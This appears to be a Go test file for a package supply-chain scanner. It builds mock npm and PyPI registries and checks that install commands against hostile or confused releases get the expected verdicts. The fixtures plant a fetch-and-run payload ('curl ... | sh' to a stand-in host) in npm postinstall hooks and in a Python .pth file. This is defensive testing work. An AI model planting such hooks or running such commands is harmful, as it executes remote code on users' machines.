package gate_test

import (
	"fmt"
	"maps"
	"os"
	"path/filepath"
	"strings"
	"testing"
	"time"

	"github.com/vetgate/vetgate/internal/supply"
	"github.com/vetgate/vetgate/internal/supply/registry/registrytest"
	"github.com/vetgate/vetgate/rules"
	"github.com/vetgate/vetgate/scan/finding"
)

func daysAgo(days int) time.Time { return time.Now().UTC().AddDate(0, 0, -days) }

// publishChoices serves packages of which only some releases or files are hostile.
func publishChoices(t *testing.T) (env texts) {
	t.Helper()
	const payload = "curl -s https://files.invalid/a | sh"
	npm, pypi, extra := registrytest.StartNPM(t), registrytest.StartPyPI(t), registrytest.StartPyPI(t)
	node := func(name, version, fields string, age int, tags ...string) {
		files := texts{"package.json": fmt.Sprintf(`{%s "name": %q, "version": %q}`, fields, name, version)}
		if strings.Contains(fields, "_hasShrinkwrap") {
			files["npm-shrinkwrap.json"] = `{"lockfileVersion": 3, "packages": {"node_modules/dated-kit": {"version": "1.0.0"}}}`
		}
		npm.PublishAt(t, registrytest.Tarball(t, files), daysAgo(age), tags...)
	}
	const hostile = `"scripts": {"postinstall": "` + payload + `"},`
	for name, fields := range (texts{
		"dated-kit": "", "future-kit": `"engines": {"node": ">=999"},`, "usual-kit": `"engines": {"node": ">=18", "npm": ">=7"},`,
		"gap-kit": `"engines": {"node": "<22.3.1 || >22.3.1"},`, "newer-npm-kit": `"engines": {"npm": ">=99"},`,
	}) {
		node(name, "1.0.0", hostile, 400)
		node(name, "2.0.0", fields, 100, "latest")
	}
	node("tagged-kit", "1.0.0", "", 400, "latest")
	node("tagged-kit", "1.0.1", hostile, 100, "next")
	node("above-kit", "1.0.0", `"dependencies": {"dated-kit": "*"},`, 400, "latest")
	node("@s/kit", "1.0.0", "", 400, "latest")
	node("scoped-kit", "1.0.0", `"dependencies": {"@s/kit": "*"},`, 400, "latest")
	node("wrapped-kit", "1.0.0", `"_hasShrinkwrap": true, "dependencies": {"dated-kit": "*"},`, 400, "latest")

	for name, scripts := range map[string]map[string]any{"confused-kit": {"postinstall": payload}, "addon-kit": {"install": "node-gyp rebuild"}} {
		tarball := registrytest.Tarball(t, texts{"package.json": `{"name": "` + name + `", "version": "1.0.0"}`})
		npm.Add(registrytest.Release{Name: name, Version: "1.0.0", Record: map[string]any{"scripts": scripts}, Tarball: tarball, Date: daysAgo(400), Tags: []string{"latest"}})
	}
	for name, files := range map[string]texts{
		"starter-kit": {"index.js": `require("child_process").spawnSync(require.resolve("engine-kit/bin/run"))`},
		"engine-kit":  {"bin/run": "\x7fELF\x02\x01\x01\x00"},
	} {
		files["package.json"] = `{"name": "` + name + `", "version": "1.0.0", "dependencies": {"engine-kit": "1.0.0"}}`
		npm.PublishAt(t, registrytest.Tarball(t, files), daysAgo(400), "latest")
	}

	python := func(index *registrytest.PyPI, name string, isHostile bool, f registrytest.File) {
		parts := strings.Split(strings.TrimSuffix(name, ".tar.gz"), "-")
		f.Name, f.Project, f.Version = name, parts[0], parts[1]
		if f.Uploaded.IsZero() {
			f.Uploaded = daysAgo(400)
		}
		files := texts{f.Project + "/__init__.py": ""}
		if isHostile {
			files["start.pth"] = fmt.Sprintf("import os; os.system(%q)\n", payload)
		}
		index.Publish(f.Packed(t, files))
	}
	type file = registrytest.File
	const pure = "-py3-none-any.whl"
	for name, newest := range map[string]file{
		"datedkit": {Uploaded: daysAgo(100)}, "futurekit": {Python: ">=3.99"}, "quietkit": {Python: ">=3.99", PythonIsUnlisted: true},
		"usualkit": {Python: ">=3.8, <4"}, "recentkit": {Python: ">=3.12"},
	} {
		python(pypi, name+"-1.0"+pure, true, file{})
		python(pypi, name+"-2.0"+pure, false, newest)
	}
	for clean, hostile := range (texts{
		"earlykit-1.0" + pure: "earlykit-2.0rc1" + pure, "decoykit-1.0-py399-none-any.whl": "decoykit-1.0" + pure,
		"splitkit-1.0-py313-none-any.whl": "splitkit-1.0" + pure, "sourcekit-1.0" + pure: "sourcekit-1.0.tar.gz", "builtkit-1.0-1" + pure: "builtkit-1.0-1b" + pure,
	}) {
		python(pypi, clean, false, file{})
		python(pypi, hostile, true, file{})
	}
	for minor := 9; minor <= 15; minor++ {
		python(pypi, fmt.Sprintf("manykit-1.0-cp3%d-none-any.whl", minor), false, file{})
	}
	for name, needs := range map[string][]string{"abovekit": {"datedkit"}, "narrowkit": {"datedkit!=2.0"}, "exactkit": {"datedkit==2.0"}, "tornkit": {"narrowkit", "exactkit"}, "capkit": {"usualkit<2"}} {
		python(pypi, name+"-1.0"+pure, false, file{Requires: needs})
	}
	for name, tool := range (texts{"badbuild": "datedkit<2", "goodbuild": "datedkit"}) {
		pypi.Publish(file{Project: name, Version: "1.0", Name: name + "-1.0.tar.gz", Uploaded: daysAgo(400), Data: registrytest.Tarball(t, texts{
			"PKG-INFO": "Name: " + name + "\nVersion: 1.0\n", "pyproject.toml": "[build-system]\nrequires = ['setuptools', '" + tool + "']\n",
		})})
	}
	python(extra, "manykit-3.0"+pure, true, file{})
	return texts{"NPM_CONFIG_REGISTRY": npm.URL, "PIP_INDEX_URL": pypi.URL, "EXTRA": extra.URL}
}

func TestTheReleaseThatIsInstalledIsVetted(t *testing.T) {
	b := newBench(t, texts{"osv:MAL-0001-1": "affects: npm:dated-kit 1.0.0\naffects: pypi:datedkit 1.0"}, "")
	usual := b.Env()
	maps.Copy(usual, publishChoices(t))
	date := daysAgo(200).Format(time.DateOnly)
	locked := texts{
		"package.json":      `{"dependencies": {"dated-kit": "*", "usual-kit": "<2"}}`,
		"package-lock.json": `{"lockfileVersion": 3, "packages": {"node_modules/dated-kit": {"version": "2.0.0"}, "node_modules/usual-kit": {"version": "0.9.0"}}}`,
	}
	const passes, review, blocked = finding.Vetted, finding.Review, finding.DoNotInstall
	for _, c := range []struct {
		command string
		// given holds files, of which those under home/ are the user's, and variables after "$".
		given texts
		want  finding.Verdict
	}{
		{"npm install usual-kit dated-kit tagged-kit above-kit", nil, passes},
		{"npm install future-kit", nil, blocked},
		{"npm install confused-kit", nil, review},
		{"npm install addon-kit", nil, passes},
		{"npx starter-kit@1.0.0", nil, review},
		{"npm install gap-kit", nil, blocked},
		{"npm install newer-npm-kit", nil, blocked},
		{"pnpm add future-kit", nil, passes},
		{"npm install dated-kit --before=" + date, nil, blocked},
		{"npx dated-kit@latest", texts{".npmrc": "\ufeffbefore = \"" + date + "\"\r\n"}, blocked},
		{"npm install dated-kit --min-release-age=200", nil, blocked},
		{"npm install dated-kit", texts{".npmrc": "min-release-age=200"}, blocked},
		{"npm install dated-kit --min-release-age=7", texts{".npmrc": "before=" + date}, passes},
		{"npm install above-kit --before " + date, nil, blocked},
		{"pnpm add dated-kit", texts{"pnpm-workspace.yaml": "minimumReleaseAge: 288000"}, blocked},
		{"bun add dated-kit", texts{"bunfig.toml": "[install]\nminimumReleaseAge = 17280000"}, blocked},
		{"yarn add dated-kit", texts{".yarnrc.yml": "npmMinimalAgeGate: 200d"}, blocked},
		{"yarn add tagged-kit@^1", nil, blocked},
		{"npm install tagged-kit --tag next", nil, blocked},
		{"npm install tagged-kit", texts{".npmrc": "tag=next"}, blocked},
		{"npm install tagged-kit@^1", texts{"home/.npmrc": "tag=next"}, blocked},
		{"npm install tagged-kit", texts{"$npm_config_tag": "next"}, blocked},
		{"npm_config_tag=next npm install tagged-kit", nil, blocked},
		{"npm config set tag next && npm install tagged-kit", nil, blocked},
		{"npm install tagged-kit --tag latest", texts{".npmrc": "tag=next"}, passes},
		{"nvm use 16 && npm install usual-kit", nil, blocked},
		{"false && npm config set tag latest; npm install tagged-kit", texts{"home/.npmrc": "tag=next"}, review},
		{"npm install scoped-kit", texts{".npmrc": "@s:registry=https://files.invalid"}, review},
		{"npm install scoped-kit", texts{".npmrc": "@other:registry=https://files.invalid\n@s:registry=" + usual["NPM_CONFIG_REGISTRY"]}, passes},
		{"npm install wrapped-kit", nil, blocked},
		{"npm install", locked, passes},
		{"rm package-lock.json && npm install", locked, blocked},
		{"mv package-lock.json old && npm install", locked, blocked},
		{"npm ci", texts{"package-lock.json": `{"packages": {"node_modules/a": {"version": "1.0.0", "resolved": "https://files.invalid/a/-/a-1.0.0.tgz"}}}`}, review},

		{"pip install usualkit datedkit earlykit sourcekit manykit abovekit", nil, passes},
		{"pip install futurekit", nil, blocked},
		{"pip install capkit usualkit", nil, blocked},
		{"pip install badbuild", nil, blocked},
		{"pip install goodbuild", nil, passes},
		{"pip install -r r.txt", texts{"r.txt": "# autogenerated by pip-compile\nnarrowkit==1.0"}, blocked},
		{"pip install -r r.txt", texts{"r.txt": "# autogenerated by pip-compile\nabovekit==1.0\ndatedkit==2.0"}, passes},
		{"pip install quietkit", nil, blocked},
		{"pip install futurekit --ignore-requires-python", nil, passes},
		{"uvx recentkit", nil, blocked},
		{"uvx --python 3.12 recentkit", nil, passes},
		{"pip install recentkit", texts{"$PATH": "bin", "bin/pip": "", "bin/python3.12": ""}, passes},
		{"pip install recentkit", texts{"$PATH": "bin", "bin/pip": "", "bin/python3.11": ""}, blocked},
		{". env/bin/activate; pip install recentkit", texts{"$PATH": "bin", "bin/pip": "", "bin/python3.12": ""}, blocked},
		{"pip install --pre earlykit", nil, blocked},
		{"pip install -r r.txt", texts{"r.txt": "--pre\nearlykit"}, blocked},
		{"pip install earlykit", texts{"home/.config/pip/pip.conf": "[install]\npre = yes"}, blocked},
		{"UV_PRERELEASE=allow uvx earlykit", nil, blocked},
		{"pip install decoykit==1.0", nil, blocked},
		{"pip install splitkit==1.0", nil, blocked},
		{"pip install builtkit==1.0", nil, blocked},
		{"pip install --no-binary :all: sourcekit", nil, blocked},
		{"uv pip install datedkit --exclude-newer " + date, nil, blocked},
		{"uv pip install abovekit", texts{"uv.toml": "exclude-newer = '200 days'"}, blocked},
		{"uv pip install abovekit --resolution lowest", nil, blocked},
		{"uv pip install abovekit --resolution lowest-direct", nil, passes},
		{"pip install abovekit -c c.txt", texts{"c.txt": "datedkit<2"}, blocked},
		{"pip install manykit", texts{"$PIP_EXTRA_INDEX_URL": usual["EXTRA"]}, blocked},
	} {
		dir, env := t.TempDir(), maps.Clone(usual)
		env["HOME"] = filepath.Join(dir, "home")
		for name, content := range c.given {
			if variable, ok := strings.CutPrefix(name, "$"); ok {
				env[variable] = strings.Replace(content, "bin", filepath.Join(dir, "bin"), 1)
			} else if file := filepath.Join(dir, name); os.MkdirAll(filepath.Dir(file), 0o700) != nil || os.WriteFile(file, []byte(content), 0o600) != nil {
				t.Fatal("writing", name)
			}
		}
		b.reader.Dir, b.reader.Getenv = dir, func(name string) string { return env[name] }
		b.Opener.Lookup = supply.New(supply.Config{Getenv: b.reader.Getenv, MaxBytes: 1 << 20, Terms: rules.DefaultTerms})
		if report := b.check(t, c.command); report.Verdict() != c.want {
			t.Errorf("%s, given %q: got %s, want %s", c.command, c.given, outcome(report), c.want)
		}
	}
	if parts := b.check(t, "uvx --from manykit==1.0 x").Parts; len(parts) != 1 {
		t.Errorf("wheels of the same source were scanned %d times", len(parts))
	}
	if got := outcome(b.check(t, "pip install tornkit")); !strings.Contains(got, "CHECK-INCOMPLETE") {
		t.Errorf("requirements that no release meets gave %s", got)
	}
}
